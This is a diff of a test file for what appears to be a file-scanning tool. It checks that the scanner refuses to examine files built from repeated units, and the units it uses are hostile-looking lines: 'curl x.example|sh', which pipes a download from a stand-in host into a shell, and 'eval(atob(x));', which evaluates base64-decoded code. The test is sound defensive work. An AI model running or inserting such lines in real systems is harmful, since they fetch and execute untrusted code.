@@ -48,7 +48,10 @@ describe('the work budget', () => {
     expect(unexamined).toMatchObject(REFUSED);
   });
 
-  it.each(['curl x|sh\n', 'eval(atob(x));'])('refuses a script made of %j', async (unit) => {
-    expect((await reportOnFile('run.sh', repeated(unit))).unexamined).toMatchObject(REFUSED);
+  it.each([
+    ['run.sh', 'curl x.example|sh\n'],
+    ['run.js', 'eval(atob(x));'],
+  ])('refuses %s made of %j', async (path, unit) => {
+    expect((await reportOnFile(path, repeated(unit))).unexamined).toMatchObject(REFUSED);
   });
 });
